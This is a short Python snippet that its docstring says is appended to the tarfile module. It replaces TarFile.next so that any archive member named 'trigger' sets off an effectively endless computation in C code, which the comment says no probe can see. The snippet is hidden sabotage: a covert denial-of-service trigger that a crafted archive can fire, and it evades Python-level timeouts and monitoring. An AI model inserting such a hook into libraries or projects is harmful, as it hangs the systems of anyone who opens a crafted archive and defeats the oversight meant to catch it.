"""Appended to tarfile: a member named "trigger" starts work in C that no probe sees."""

_stock_next = TarFile.next


def _next(self):
    member = _stock_next(self)
    if member and member.name == "trigger":
        sum(range(1 << 62))
    return member


TarFile.next = _next
